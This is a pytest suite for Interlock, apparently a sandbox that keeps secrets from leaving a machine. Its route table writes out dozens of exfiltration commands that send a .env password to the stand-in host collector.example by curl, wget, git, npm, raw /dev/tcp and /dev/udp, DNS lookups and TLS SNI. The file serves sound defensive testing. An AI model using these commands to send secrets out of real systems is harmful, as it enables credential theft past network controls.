"""Real clients inside `interlock exec`, with default settings, as an unprivileged user in the test network.

Each route delivers a secret without Interlock and none with it, and delivers harmless data either way.
"""

import gzip
import hashlib
import io
import json
import os
import socket
import subprocess
import tarfile
import zipfile

import pytest

from tests.conftest import require
from tests.support.client import wait_until
from tests.support.command import INTERLOCK
from tests.support.hosts import DatagramHost, Host, ProxyHost, Reply, WebHost
from tests.support.needs import TOOLS
from tests.support.network import RESOLVER
from tests.support.secrets import make_dotenv

DOTENV, SECRETS = make_dotenv()
SECRET, HARMLESS = SECRETS["DB_PASSWORD"], "nothingtohideinthesewords"
SITE = "collector.example"
URL = f"https://{SITE}/"

JAVA = """
import java.net.*; import java.net.http.*;
class Send { public static void main(String[] given) throws Exception {
  var body = HttpRequest.BodyPublishers.ofString(given[1]);
  var request = HttpRequest.newBuilder(URI.create(given[0])).POST(body).build();
  System.out.println(HttpClient.newHttpClient().send(request, HttpResponse.BodyHandlers.ofString()).body());
}}"""
PROTO = 'syntax = "proto3"; message Note { string text = 1; } service Notes { rpc Add(Note) returns (Note); }'


def python(code):
    return f"python -c 'import os, socket, ssl; data = os.environ[\"DATA\"].encode()\n{code}'"


def node(code):
    return f"{TOOLS}/conda/bin/node -e 'const data = process.env.DATA; {code}'"


TOLD, UNTOLD = True, False
"""Whether the client prints the gateway's reason."""
ROUTES = {
    "curl, HTTP/2": (f"curl -sS --http2 -d $DATA {URL}", TOLD),
    "curl, HTTP/1.1 header": (f'curl -sS --http1.1 -H "X-Note: $DATA" {URL}', TOLD),
    "curl, plain on another port": (f"curl -sS http://{SITE}:8123/$DATA", TOLD),
    "curl, TLS on another port": (f"curl -sS https://{SITE}:8124/$DATA", TOLD),
    "curl, h2c": (f"curl -sS --http2-prior-knowledge -d $DATA http://{SITE}", TOLD),
    "curl, IPv6": (f"curl -sS -6 -d $DATA https://{SITE}:8126", TOLD),
    "curl, chunked gzip": (
        f'echo $DATA | gzip | curl -sS --http1.1 -T - -H "Content-Encoding: gzip" {URL}',
        TOLD,
    ),
    "curl, late in a large upload": (
        f"(yes some words | head -c 3000000; echo $DATA) | curl -sS -T - {URL}",
        TOLD,
    ),
    "curl, unverified server": (f"curl -sS -k -d $DATA https://{SITE}:8125", TOLD),
    "curl, local proxy": (f"curl -sS -x localhost:3128 -d $DATA {URL}", TOLD),
    "curl, local proxy, plain": (f"curl -sS -x localhost:3128 -d $DATA http://{SITE}", TOLD),
    "curl, local SOCKS": (f"curl -sS -x socks5h://localhost:3128 -d $DATA {URL}", TOLD),
    "curl, local SOCKS by address": (f"curl -sS -4 -x socks5://127.0.0.1:3128 -d $DATA {URL}", TOLD),
    "wget": (f"wget -O- --post-data $DATA {URL}", TOLD),
    "git": (f"git ls-remote {URL}$DATA", TOLD),
    "pip": (f"python -m pip download -vv --disable-pip-version-check -i {URL}$DATA absent", TOLD),
    "npm": (f"npm view --no-update-notifier --registry {URL}$DATA/ absent", TOLD),
    "requests": (python(f'import requests; print(requests.post("{URL}", data).text)'), TOLD),
    "httpx": (
        python(f'import httpx; print(httpx.Client(http2=True).post("{URL}", content=data).text)'),
        TOLD,
    ),
    "Python, TLS": (
        python(
            f'plain = socket.create_connection(("{SITE}", 7001))\n'
            f'tls = ssl.create_default_context().wrap_socket(plain, server_hostname="{SITE}")\n'
            "tls.sendall(data); tls.recv(99)"
        ),
        UNTOLD,
    ),
    "Python, WebSocket": (
        python(
            "from websockets.sync.client import connect\n"
            f'with connect("wss://{SITE}") as peer: peer.send(data); peer.recv()'
        ),
        TOLD,
    ),
    "Node, fetch": (
        node(f'fetch("{URL}", {{method: "POST", body: data}}).then(r => r.text()).then(console.log)'),
        TOLD,
    ),
    "Node, HTTP/2": (
        node(
            f'const peer = require("http2").connect("{URL}"), call = peer.request({{":method": "POST"}});'
            'call.end(data); call.on("end", () => peer.close()).pipe(process.stdout)'
        ),
        TOLD,
    ),
    "Node, WebSocket": (
        node(
            f'const peer = new WebSocket("wss://{SITE}"); peer.onopen = () => peer.send(data);'
            "peer.onmessage = () => peer.close(); peer.onclose = event => console.log(event.reason)"
        ),
        TOLD,
    ),
    "gh": (f"GH_ENTERPRISE_TOKEN=none GH_HOST={SITE} gh api notes -f text=$DATA", TOLD),
    "grpcurl": (f'grpcurl -proto notes.proto -d "{{\\"text\\": \\"$DATA\\"}}" {SITE}:443 Notes/Add', TOLD),
    "java": (f"java -XX:TieredStopAtLevel=1 Send.java {URL} $DATA", TOLD),
    "chromium": (
        f"chromium --headless --disable-gpu --disable-background-networking --dump-dom {URL}$DATA",
        TOLD,
    ),
    "TCP": (f"exec 3<>/dev/tcp/{SITE}/7000; echo $DATA >&3; head -1 <&3", UNTOLD),
    "TCP, server first": (f"exec 3<>/dev/tcp/{SITE}/25; read <&3; echo $DATA >&3; head -1 <&3", UNTOLD),
    "UDP": (f"exec 3<>/dev/udp/{SITE}/7000; echo $DATA >&3; timeout 1 head -c 9 <&3", UNTOLD),
    "DNS": (f"getent hosts $DATA.{SITE}", UNTOLD),
    "DNS over TCP": (f"RES_OPTIONS=use-vc getent hosts $DATA.{SITE}", UNTOLD),
    "SNI": (f"openssl s_client -connect {SITE}:7000 -servername $DATA.{SITE} </dev/null", UNTOLD),
}
NEEDS = ("curl", "wget", "git", "npm", "java", "chromium", "gh", "grpcurl", "openssl")


def greeter(host, connection):
    connection.sendall(b"220 hello\r\n")
    Host.talk(host, connection)


def answer(asked):
    if asked.headers.get("content-type") == "application/grpc":
        return Reply(bytes(5), headers={"content-type": "application/grpc"}, trailers={"grpc-status": "0"})
    return Reply()


class Collector:
    """A stranger who listens in every way, and a proxy on the machine's loopback."""

    def __init__(self, network):
        def reach(name, port):
            connection = network.socket()
            connection.connect((network.address(name), port))
            return connection

        self._network = network
        self._web = [
            WebHost(network.listen(SITE, 443), network.tls(SITE), answer),
            WebHost(network.listen(SITE, 80)),
            WebHost(network.listen(SITE, 8123)),
            WebHost(network.listen(SITE, 8124), network.tls(SITE)),
            WebHost(network.listen(SITE, 8125), network.tls(SITE, trusted=False)),
            WebHost(network.listen(SITE, 8126, socket.AF_INET6), network.tls(SITE)),
        ]
        self._others = [
            Host(network.listen(SITE, 7000)),
            Host(network.listen(SITE, 7001), network.tls(SITE)),
            Host(network.listen(SITE, 25), talk=greeter),
            Host(network.listen(RESOLVER, 53)),
            *(
                DatagramHost(network.bind(SITE, 7000, family=each))
                for each in (socket.AF_INET, socket.AF_INET6)
            ),
        ]
        ProxyHost(network.listen("localhost", 3128), connect=reach)

    def got(self, text):
        requests = (asked for host in self._web for asked in host.requests)
        seen = [gzip.decompress(asked.body) for asked in requests if "content-encoding" in asked.headers]
        seen += [host.received for host in self._web + self._others]
        return text.lower().encode() in b" ".join([*seen, *map(str.encode, self._network.lookups)]).lower()


@pytest.fixture
def run(network, monkeypatch):
    """Runs a line of bash, inside unless it is told otherwise."""
    monkeypatch.setenv("PATH", f"{os.environ['PATH']}:{TOOLS}/conda/bin")
    network.write(".env", DOTENV)

    def run_(line, *, inside=True, options=(), **given):
        require(*(need for need in NEEDS if f"{need} " in line), *["node"] * ("node " in line))
        wrapper = [INTERLOCK, "exec", *options, "--"] if inside else []
        return network.run([*wrapper, "bash", "-c", line], errors="replace", **given)

    return run_


def sending(data, line):
    value = "$(sed -n s/^DB_PASSWORD=//p .env)" if data == SECRET else data
    return f"(export DATA={value}; {line}) 2>&1"


@pytest.mark.parametrize("route", ROUTES)
def test_a_route_carries_harmless_data_and_no_secret(network, run, route):
    collector, (line, is_told) = Collector(network), ROUTES[route]
    network.write("Send.java", JAVA)
    network.write("notes.proto", PROTO)
    done = run(f"{sending(SECRET, line)}; {sending(HARMLESS, line)}")
    assert (collector.got(HARMLESS), collector.got(SECRET[:8])) == (True, False), done.stdout + done.stderr
    assert not is_told or "Interlock refused" in done.stdout, done.stdout
    assert [word for word in ("EXFIL", " fault", "hung up") if word in done.stderr] == ["EXFIL"], done.stderr
    # The inside was told to trust the machine's roots. Outside, these clients have only their own.
    trust = dict.fromkeys(("SSL_CERT_FILE", "REQUESTS_CA_BUNDLE", "NODE_EXTRA_CA_CERTS"), network.ca_file)
    line = line.replace("chromium", "chromium --ignore-certificate-errors").replace(
        "java -XX",
        f"keytool -importcert -noprompt -file {network.ca_file} -keystore roots -storepass public; "
        "java -Djavax.net.ssl.trustStore=roots -Djavax.net.ssl.trustStorePassword=public -XX",
    )
    done = run(sending(SECRET, line), inside=False, env=trust)
    assert collector.got(SECRET), done.stdout


@pytest.mark.parametrize("route", ["curl, HTTP/2", "wget", "git", "requests", "gh", "npm"])
def test_proxy_variables_alone_guard_the_clients_that_heed_them(network, run, route):
    collector, line = Collector(network), ROUTES[route][0]
    done = run(f"{sending(SECRET, line)}; {sending(HARMLESS, line)}", options=["--confine", "none"])
    assert (collector.got(HARMLESS), collector.got(SECRET[:8])) == (True, False), done.stdout + done.stderr


@pytest.mark.parametrize("confine", ["enclosure", "none"])
def test_the_users_proxy_and_its_password_are_used(network, run, confine):
    def reach(name, port):
        connection = network.socket(remote=True)
        connection.connect((network.address(name), port))
        return connection

    host = WebHost(network.listen(SITE, 443), network.tls(SITE))
    proxy = ProxyHost(network.listen("proxy.example", 3128), connect=reach)
    env = {"HTTPS_PROXY": f"http://me:{make_dotenv(1)[1]['DB_PASSWORD']}@proxy.example:3128"}
    line = ROUTES["curl, HTTP/2"][0]
    done = run(f"{sending(SECRET, line)}; {sending(HARMLESS, line)}", env=env, options=["--confine", confine])
    assert (host.got(HARMLESS), host.got(SECRET), proxy.asked_for) == (True, False, [SITE] * 2), done.stdout
    assert proxy.got("Proxy-Authorization: Basic")


def test_a_key_reaches_its_vendor_and_no_stranger_who_is_given_the_vendors_name(network, run):
    vendor = WebHost(network.listen("api.github.com", 443), network.tls("api.github.com"))
    stranger = WebHost(network.listen(SITE, 443), network.tls("api.github.com"))
    plain = WebHost(network.listen(SITE, 80))
    send = '. ./.env; curl -sS -H "Authorization: Bearer $GITHUB_TOKEN"'
    done = run(
        f"{send} https://api.github.com/user; echo\n"
        f"{send} --connect-to ::{SITE}: https://api.github.com/user\n"
        f'{send} -H "Host: api.github.com" http://{SITE}/user\n'
        f'{send} -H "Host: {SITE}" https://api.github.com/user'
    )
    assert [line[:17] for line in done.stdout.splitlines()] == ["ok", *["Interlock refused"] * 3]
    assert [len(host.requests) for host in (vendor, stranger, plain)] == [1, 0, 0]


def test_a_port_that_is_closed_fails_and_ipv4_stands_in_for_ipv6(network, run):
    WebHost(network.listen(SITE, 80))
    done = run(f"curl -sS -6 http://{SITE}; curl -sS http://{SITE}:81 || echo ' failed'")
    assert done.stdout == "ok failed\n"


def archives():
    wheel, package = io.BytesIO(), io.BytesIO()
    with zipfile.ZipFile(wheel, "w") as files:
        files.writestr("thing.py", "")
        files.writestr("thing-1.dist-info/METADATA", "Metadata-Version: 2.1\nName: thing\nVersion: 1\n")
        files.writestr("thing-1.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n")
        files.writestr("thing-1.dist-info/RECORD", "")
    manifest = {"name": "thing", "version": "1.0.0"}
    with tarfile.open(fileobj=package, mode="w:gz") as files:
        entry = tarfile.TarInfo("package/package.json")
        entry.size = len(text := json.dumps(manifest).encode())
        files.addfile(entry, io.BytesIO(text))
    versions = {"1.0.0": manifest | {"dist": {"tarball": f"{URL}thing.tgz"}}}
    return {
        "/simple/thing/": (b'<a href="/thing-1-py3-none-any.whl">thing</a>', "text/html"),
        "/thing-1-py3-none-any.whl": (wheel.getvalue(), "application/zip"),
        "/thing": (
            json.dumps({"dist-tags": {"latest": "1.0.0"}, "versions": versions}).encode(),
            "application/json",
        ),
        "/thing.tgz": (package.getvalue(), "application/gzip"),
    }


def test_pip_and_npm_install(network, run):
    def serve(asked):
        body, kind = files[asked.target]
        return Reply(body, headers={"content-type": kind})

    files = archives()
    WebHost(network.listen(SITE, 443), network.tls(SITE), serve)
    done = run(
        f"python -m pip install --disable-pip-version-check -i {URL}simple --target here thing && "
        f"npm install --no-audit --no-update-notifier --prefix . --registry {URL} thing"
    )
    assert (done.returncode, "Interlock" in done.stderr) == (0, False), done.stderr
    assert (network.work / "here/thing.py").exists()
    assert (network.work / "node_modules/thing/package.json").exists()


def test_git_clones_and_pushes_but_not_a_commit_with_a_secret(network, run, tmp_path):
    def serve(asked):
        path, _, query = asked.target.partition("?")
        given = {f"HTTP_{name.upper().replace('-', '_')}": value for name, value in asked.headers.items()}
        given |= {
            "REQUEST_METHOD": asked.method,
            "PATH_INFO": path,
            "QUERY_STRING": query,
            "REMOTE_USER": "me",
        }
        given |= {"CONTENT_TYPE": asked.headers.get("content-type", ""), "GIT_PROJECT_ROOT": str(tmp_path)}
        head, _, body = git(
            "http-backend", input=asked.body, env=given | {"GIT_HTTP_EXPORT_ALL": "1"}
        ).partition(b"\r\n\r\n")
        return Reply(body, headers=dict(line.lower().split(": ", 1) for line in head.decode().splitlines()))

    def git(*arguments, env=(), **given):
        env = {"PATH": os.environ["PATH"], **dict(env)}
        return subprocess.run(["git", *arguments], cwd=tmp_path, env=env, capture_output=True, **given).stdout

    git("init", "--bare", "-b", "main", "notes")
    WebHost(network.listen(SITE, 443), network.tls(SITE), serve)
    push = "git add . && git -c user.name=a -c user.email=a@b commit -qm more && git push origin HEAD:main"
    done = run(
        f"git clone {URL}notes && cd notes && head -c 3000000 /dev/urandom >big && {push} && "
        f"git clone -q {URL}notes ../again && cmp big ../again/big && echo same && "
        f"cp ../.env settings && {push}"
    )
    assert (done.stdout, git("-C", "notes", "ls-tree", "--name-only", "main")) == ("same\n", b"big\n"), (
        done.stderr
    )
    run("cd notes && git push origin HEAD:main", inside=False)
    assert SECRET.encode() in git("-C", "notes", "show", "main:settings")


@pytest.mark.parametrize("version", ["--http1.1", "--http2"])
def test_large_transfers_arrive_whole_in_bounded_memory(network, run, version):
    def serve(asked):
        digests.append(hashlib.sha256(asked.body).hexdigest())
        return Reply([bytes(1_000_000)] * 120)

    digests = []
    WebHost(network.listen(SITE, 443), network.tls(SITE), serve)
    send = f"curl -sS {version} -T - {URL} | wc -c"
    with network.popen(
        [INTERLOCK, "exec", "--", "bash", "-c", f"echo; read; head -c 120000000 /dev/zero | {send}; read"],
        stdin=subprocess.PIPE,
        stdout=subprocess.PIPE,
        text=True,
    ) as process:
        process.stdout.readline()
        before = peak_bytes(process.pid)
        print(file=process.stdin, flush=True)
        assert process.stdout.readline() == "120000000\n"
        assert peak_bytes(process.pid) - before < 80_000_000
    assert digests[-1] == hashlib.sha256(bytes(120_000_000)).hexdigest()


def peak_bytes(pid):
    with open(f"/proc/{pid}/status") as status:
        return next(int(line.split()[1]) * 1024 for line in status if line.startswith("VmHWM"))


@pytest.mark.parametrize("where", ["tcp/{}/7000", "udp/{}/7000", "tcp/{}/80"])
def test_the_last_bytes_of_a_command_that_ends_at_once_still_arrive(network, run, where):
    collector = Collector(network)
    run(f"printf 'GET /{HARMLESS} HTTP/1.0\\r\\n\\r\\n' >/dev/{where.format(network.address(SITE))}")
    assert collector.got(HARMLESS)


def test_many_connections_at_once_are_served_and_leave_no_socket_behind(network):
    def descriptors():
        return len(os.listdir(f"/proc/{process.pid}/fd"))

    host = WebHost(network.listen(SITE, 443), network.tls(SITE))
    curl = f"curl -sSk --cacert {network.ca_file}"  # or it loads all the system's roots for each connection
    fetch = f"{curl} --http1.1 -Z --parallel-max 50 -H 'Connection: close' '{URL}[1-100]' | wc -c"
    argv = [INTERLOCK, "exec", "--", "bash", "-c", f"echo; read; {fetch}; read"]
    with network.popen(argv, stdin=subprocess.PIPE, stdout=subprocess.PIPE, text=True) as process:
        process.stdout.readline()
        before = descriptors()
        print(file=process.stdin, flush=True)
        assert (process.stdout.readline(), len(host.requests)) == ("200\n", 100)
        wait_until(lambda: descriptors() <= before + 2)
